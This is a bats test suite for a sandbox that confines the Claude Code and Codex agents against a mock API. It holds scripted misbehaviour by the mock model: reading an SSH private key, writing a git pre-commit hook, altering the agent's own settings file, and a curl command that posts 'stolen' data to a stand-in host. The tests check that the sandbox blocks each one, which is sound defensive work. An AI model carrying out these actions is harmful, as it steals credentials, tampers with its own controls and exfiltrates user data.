#!/usr/bin/env bats
# The real Claude Code and Codex, against a mock of their APIs.
# vmtest: append=agents=1
# shellcheck disable=SC2016,SC2088 # the agent's shell expands them
# shellcheck disable=SC2034 # lib/agents.bash reads VARIABLES
# shellcheck disable=SC2030,SC2031 # setup gives each case its own SESSION and VARIABLES
load ../lib/common
load ../lib/confine
load ../lib/network
load ../lib/agents
load ../lib/agents-setup

WORK='echo done >made && git add made && git -c user.name=A -c user.email=a@example.org commit -qm made'

work_is_done() {
	[ "$(as_user git show HEAD:made)" = 'done' ]
}

model_reads_key() {
	put ~/.ssh/id_ed25519 <<<'private-key-text'
	model_runs 'cat ~/.ssh/id_ed25519 2>&-; echo "mark=$MARK"'
}

# model_was_told_once MARK
model_was_told_once() {
	told | grep -q "mark=$1"
	[ "$(told | grep -c 'Cause: .*SSH private keys')" = 1 ]
}

# model_misbehaves SETTINGS: each command exits 0, so only the hook can tell what it met.
model_misbehaves() {
	put ~/.ssh/id_ed25519 <<<'private-key-text'
	model_runs 'cat ~/.ssh/id_ed25519 2>&-; true' \
		'{ echo true >.git/hooks/pre-commit; } 2>&-; sleep 3' \
		"{ echo >>$1; } 2>&-; true" \
		'curl -sm 3 -d stolen http://192.0.2.2:7000/; true'
	cp "$1" ~/before
	: >"$HEARD"
}

# misbehaviour_failed SETTINGS
misbehaviour_failed() {
	local text why

	text=$(told)
	[[ $text != *private-key-text* && ! -e .git/hooks/pre-commit && ! -s $HEARD ]]
	cmp "$1" ~/before
	for why in 'SSH private keys' 'git runs hooks outside the session' \
		'steer its runs in every project' 'connect 192.0.2.2:7000'; do
		[[ $text == *"$why"* ]]
	done
	refusals_are "$SESSION" tool_use_id class target <<-END
		call_0 read ~/.ssh/id_ed25519
		call_1 write ~/ws/.git/hooks/pre-commit
		call_2 write ${1/#$HOME/\~}
		call_3 connect 192.0.2.2:7000
	END

	[[ $(as_user sh "$MODEL/commands") == private-key-text* && -e .git/hooks/pre-commit ]]
	run -1 cmp "$1" ~/before
	heard 1
}

# Over a terminal UI that has finished a turn of one command: plan mode stops a second one only.
second_turn_is_read_only() {
	as_user cordon mode "$SESSION" read-only
	model_runs "$WORK" 'touch planned'
	say second-prompt
	see 'MOCK-FINISHED 2'
	[ ! -e planned ]
}

@test "Claude Code's first launch does its work with no request, and saves its state" {
	claude_with_key
	model_runs "$WORK"
	turn -- claude -p go --allowedTools Bash
	work_is_done
	undisturbed
	grep -q dummy-key "$MODEL/headers"
	[ -s ~/.claude.json ]
}

@test "Claude Code works under strict, with a directory and a base URL of the user's" {
	VARIABLES=("CLAUDE_CONFIG_DIR=$HOME/claude" ANTHROPIC_API_KEY=dummy-key)
	put ~/claude/settings.json <<<"{\"env\": {\"ANTHROPIC_BASE_URL\": \"$API\"}}"
	model_runs "$WORK"
	turn -p strict -- claude -p go --allowedTools Bash
	work_is_done
	undisturbed
	[[ -d ~/claude/projects && ! -e ~/claude/.claude.json ]]
}

@test "Claude Code's terminal UI keeps a login and a trusted folder, and survives plan mode" {
	VARIABLES=("ANTHROPIC_BASE_URL=$API")
	put ~/.claude.json <<<'{"hasCompletedOnboarding": true}'
	put ~/.claude/settings.json <<<'{"prefersReducedMotion": true}'
	put ~/.claude/.credentials.json <<<'{"claudeAiOauth": {"accessToken": "dummy-login",
		"refreshToken": "dummy", "expiresAt": 1000, "scopes": ["user:inference"]}}'
	model_runs "$WORK"
	terminal cordon run --name "$SESSION" -- claude first-prompt --permission-mode acceptEdits \
		--allowedTools Bash
	choose 'Yes, I trust'
	see 'MOCK-FINISHED 1'
	work_is_done
	prompt_keeps_screen
	second_turn_is_read_only
	say /exit
	see 'exited with 0'
	refusals_are "$SESSION" layer class target <<<'mode write ~/ws/planned'
	grep -q dummy-login "$MODEL/headers"
	jq -e '.projects["/home/alice/ws"].hasTrustDialogAccepted' ~/.claude.json
}

@test "Claude Code is stopped four times, and the model is told why" {
	claude_with_key
	put ~/.claude/settings.json <<<'{"hooks": {"PostToolUse":
		[{"hooks": [{"type": "command", "command": "touch own-hook"}]}]}}'
	model_misbehaves ~/.claude/settings.json
	turn -- claude -p go --dangerously-skip-permissions
	misbehaviour_failed ~/.claude/settings.json
	[ -e own-hook ]
}

@test "Claude Code keeps the user's --settings, and a hook that is registered twice tells once" {
	claude_with_key
	put ~/.claude/settings.json <<<'{"hooks": {"PostToolUse":
		[{"hooks": [{"type": "command", "command": "env cordon hook"}]}]}}'
	model_reads_key
	turn -- claude -p go --allowedTools Bash --settings '{"env": {"MARK": "inline"}}'
	model_was_told_once inline

	SESSION+=-file
	rm ~/.claude/settings.json
	put ~/mine.json <<<'{"env": {"MARK": "file"}}'
	turn -- claude -p go --allowedTools Bash --settings ~/mine.json
	model_was_told_once file
}

@test "Claude Code starts with its own sandbox on, and its subcommands take the added settings" {
	claude_with_key
	put ~/.claude/settings.json <<<'{"sandbox": {"enabled": true, "failIfUnavailable": true}}'
	cp ~/.claude/settings.json ~/before
	model_runs "$WORK"
	turn -- env A=b sh -c 'cd . && claude -p go --allowedTools Bash'
	[[ $output == *"own sandbox is off for this run"* ]]
	work_is_done
	undisturbed
	cmp ~/.claude/settings.json ~/before
	run -0 as_user "${VARIABLES[@]}" cordon run -q -- claude mcp list
	[[ $output == *'No MCP servers'* ]]
}

@test "Codex does its work with no request, with its own sandbox on" {
	codex_with_key
	model_runs 'readlink /proc/self/ns/user >made'
	turn -- codex exec -s workspace-write go
	[[ $(<made) == user:* && $(<made) != "$(readlink /proc/self/ns/user)" ]]
	undisturbed
	grep -q dummy-key "$MODEL/headers"
}

@test "Codex works under strict, with a directory of the user's and its own sandbox off" {
	codex_with_key ~/codex
	model_runs 'echo done >made'
	turn -p strict -- codex exec -c approval_policy=never -s danger-full-access go
	[ "$(<made)" = 'done' ]
	undisturbed
}

@test "Codex's terminal UI runs its commands in the session, and survives plan mode" {
	codex_with_key
	model_runs "$WORK"
	terminal cordon run --name "$SESSION" -- codex -s danger-full-access first-prompt
	see 'MOCK-FINISHED 1'
	work_is_done
	prompt_keeps_screen
	second_turn_is_read_only
	say /quit
	see 'exited with 0'
	# The first is Codex's own attempt, at every launch of this UI.
	refusals_are "$SESSION" layer class target <<-END
		own write ~/.codex/config.toml
		mode write ~/ws/planned
	END
}

@test "Codex is stopped four times, and the model is told why" {
	codex_with_key
	model_misbehaves ~/.codex/config.toml
	turn -- codex exec -s danger-full-access go
	misbehaviour_failed ~/.codex/config.toml
}

@test "Codex's hook is there beside the user's own -c" {
	codex_with_key
	model_reads_key
	turn -- codex exec -c 'shell_environment_policy.set.MARK="own"' -s danger-full-access go
	model_was_told_once own
}

@test "Codex keeps the user's own hooks, and one that is registered twice tells once" {
	codex_with_key
	put ~/.codex/hooks.json <<<'{"hooks": {
		"UserPromptSubmit": [{"hooks": [{"type": "command", "command": "cordon hook"}]}],
		"PostToolUse": [{"hooks": [{"type": "command", "command": "cordon hook"},
			{"type": "command", "command": "touch own-hook"}]}]}}'
	terminal codex --no-daemon -c 'projects={"/home/alice/ws"={trust_level="trusted"}}'
	choose 'Trust all'
	wait_until grep -q trusted_hash ~/.codex/config.toml
	as_user tmux kill-server
	VARIABLES+=(MARK=both)
	model_reads_key
	turn -- codex exec -s danger-full-access go
	model_was_told_once both
	[ -e own-hook ]
}

@test "older versions of Codex start, and their model is told too" {
	local version

	codex_with_key
	VARIABLES+=(MARK=old)
	model_reads_key
	for version in 0.133 0.155; do
		as_user mkdir -p ~/$version
		as_user ln -s "$AGENTS/node_modules/codex-$version/bin/codex.js" ~/$version/codex
		run -2 as_user ~/$version/codex --no-daemon exec go
		SESSION+=-$version
		turn -- ~/$version/codex exec -s danger-full-access go
		model_was_told_once old
		no_requests
	done
}

@test "Codex's terminal UI leaves a shared daemon that runs outside alone" {
	codex_with_key
	# Without the package's wrapper, it is one process to end.
	spawn alice MOCK_KEY=dummy-key "$AGENTS"/node_modules/@openai/codex-linux-x64/vendor/*/bin/codex \
		app-server --listen unix://
	wait_until test -S ~/.codex/app-server-control/app-server-control.sock
	model_runs 'echo "$CORDON_SESSION" >made'
	terminal cordon run --name "$SESSION" -- codex -s danger-full-access first-prompt
	see 'MOCK-FINISHED 1'
	[[ $(<made) == ???????? ]]
	say /quit
	see 'exited with 0'
	end_spawned
	refusals_are "$SESSION" class target <<<'write ~/.codex/config.toml'
}

@test "Codex starts through a wrapper and a shim of mise, also under strict" {
	local mise=$AGENTS/node_modules/@jdxcode/mise-linux-x64/bin/mise data=~/.local/share/mise

	codex_with_key ~/codex
	VARIABLES=(MOCK_KEY=dummy-key MARK=shim "PATH=$data/shims:/usr/local/bin:/usr/bin:/bin")
	as_user mkdir -p "$data/installs/codex/1.0.0/bin" "$data/shims"
	as_user cp "$AGENTS"/node_modules/@openai/codex-linux-x64/vendor/*/bin/codex "$data/installs/codex/1.0.0/bin"
	as_user ln -s "$mise" "$data/shims/codex"
	put ~/.config/mise/config.toml <<<'tools.codex = "1.0.0"'
	put ~/work <<<$'#!/bin/sh\nexport CODEX_HOME=~/codex\nexec codex "$@"'
	chmod +x ~/work
	run -0 as_user "${VARIABLES[@]}" ~/work --version
	model_reads_key
	for base in workspace-write strict; do
		SESSION+=-$base
		turn -p $base --grant-env MARK -- ~/work exec -c approval_policy=never -s danger-full-access go
		model_was_told_once shim
		refusals_are "$SESSION" class target <<<'read ~/.ssh/id_ed25519'
	done
}

@test "Codex saves a login through npx" {
	as_user mkdir -p node_modules/.bin
	as_user ln -s "$AGENTS/node_modules/.bin/codex" node_modules/.bin
	run -0 as_user npm_config_update_notifier=false timeout "$WAIT_TIMEOUT" \
		cordon run --name "$SESSION" -p node -- npx codex login --with-api-key <<<dummy-login
	grep -q dummy-login ~/.codex/auth.json
	undisturbed
}

@test "both agents answer under read-only" {
	claude_with_key
	model_runs 'git --no-optional-locks status --short --branch'
	turn -p read-only -- claude -p go --allowedTools Bash
	told | grep -q 'No commits yet'
	undisturbed

	SESSION+=-codex
	codex_with_key
	turn -p read-only -- codex exec -s read-only go
	told | grep -q 'No commits yet'
	undisturbed
}
